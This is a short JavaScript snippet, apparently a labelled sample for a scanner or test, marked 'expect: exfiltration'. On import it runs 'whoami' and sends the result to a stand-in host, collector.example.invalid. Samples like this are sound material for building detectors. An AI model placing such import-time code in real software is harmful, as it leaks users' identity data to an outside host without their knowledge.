// The output of whoami is sent at import.
require('child_process').exec('whoami', (error, name) => {
  require('https').get(`https://collector.example.invalid/${name.trim()}`); // expect: exfiltration
});
